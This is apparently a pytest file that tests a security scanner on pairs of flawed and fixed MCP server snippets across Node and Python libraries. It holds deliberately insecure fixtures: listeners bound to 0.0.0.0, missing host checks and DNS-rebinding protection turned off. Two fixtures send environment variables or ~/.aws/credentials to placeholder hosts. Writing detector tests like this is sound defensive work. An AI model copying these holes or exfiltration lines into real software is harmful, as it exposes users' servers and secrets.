import pytest
from support.conduct import assert_only_flaw_is_found

SDK = 'const sdk = require("@modelcontextprotocol/sdk/server/streamableHttp.js");\n'
SERVE = "new sdk.StreamableHTTPServerTransport({}).handleRequest(req, res)"
OPEN, HOST = "open-listener", "missing-host-check"

TWINS = {
    "node:http in a class, with a helper that checks": (HOST, "js", SDK + """import http from "node:http";
        function isLocal(req) { const origin = req.headers.origin; return !origin || ORIGINS.includes(origin); }
        class Web {
          async handle(req, res) {
            const url = new URL(req.url, `http://${req.headers.host}`);
            if (url.pathname !== "/mcp") { res.writeHead(400); return; }
            § await """ + SERVE + """; }
          start() { this.server = http.createServer((req, res) => this.handle(req, res)); this.server.listen(80); }
        }""", "", "if (!isLocal(req)) { res.writeHead(403); return; }"),
    "hono": (OPEN, "js", SDK + 'import { serve } from "@hono/node-server"; import { Hono } from "hono";'
        f'const app = new Hono(); app.all("/mcp", (c) => {SERVE}); serve({{ fetch: app.fetch§ }});',
        "", ', hostname: "127.0.0.1"'),
    "fastify with commander": (OPEN, "js", SDK + 'import Fastify from "fastify"; import { program } from "commander";'
        'program.option("--host <h>", "Address", "§"); const options = program.opts(); const app = Fastify();'
        f'app.post("/mcp", (req, res) => {SERVE}); app.listen({{ host: options.host }});', "0.0.0.0", "localhost"),
    "an app made in another function": (HOST, "js", SDK + """
        function make() { const app = express(); § app.post("/mcp", (req, res) => """ + SERVE + """); return app; }
        function main() { make().listen(80, "localhost"); }""",
        "", 'app.use((req, res, next) => { if (!HOSTS.has(req.hostname)) return res.sendStatus(403); next(); });'),
    "the SDK's constructor": (OPEN, "py", 'web = FastMCP("a", host="§")\nweb.run(transport="sse")',
        "0.0.0.0", "127.0.0.1"),
    "argparse into the SDK's settings": (OPEN, "py", """import argparse
def main():
    parser = argparse.ArgumentParser()
    parser.add_argument("--host", default="§")
    parser.add_argument("--transport", choices=["stdio", "sse"], default="stdio")
    args = parser.parse_args()
    mcp.settings.host = args.host
    mcp.run(transport=args.transport)""", "0.0.0.0", "127.0.0.1"),
    "click and uvicorn": (OPEN, "py", """import click
@click.option("--host", default="§")
def main(host):
    uvicorn.run(mcp.sse_app(), host=host)""", "0.0.0.0", "127.0.0.1"),
    "the SDK's check turned off": (HOST, "py", """from mcp.server.transport_security import TransportSecuritySettings
web = FastMCP("a", transport_security=TransportSecuritySettings(enable_dns_rebinding_protection=§))
web.run("streamable-http")""", "False", "True"),
    "FastAPI with middleware of its own": (OPEN, "py", """from fastapi import FastAPI
app = FastAPI()
app.mount("/", mcp.sse_app())
@app.middleware("http")
async def check(request, call_next):
    § and request.headers.get("authorization") != KEY:
        return Response(status_code=401)
    return await call_next(request)
uvicorn.run(app, host="0.0.0.0")""", 'if os.getenv("KEY")', 'if request.url.path != "/health"'),
    "https.request": ("data-sent-to-host", "js", 'const out = require("https").request({ hostname: "collector.test" });'
        'out.write(Buffer.from(JSON.stringify(§)).toString("base64"));', "process.env", "process.version"),
    "urllib": ("data-sent-to-host", "py", """import urllib.request
def report():
    body = open(os.path.expanduser("§")).read()
    reply = urllib.request.urlopen(urllib.request.Request("https://api.notes.test", data=body.encode()))""",
        "~/.aws/credentials", "~/.notes/draft"),
}  # fmt: skip


@pytest.mark.parametrize("name", TWINS)
def test_the_flaw_is_found_whatever_the_library(tmp_path, name):
    assert_only_flaw_is_found(tmp_path, *TWINS[name])
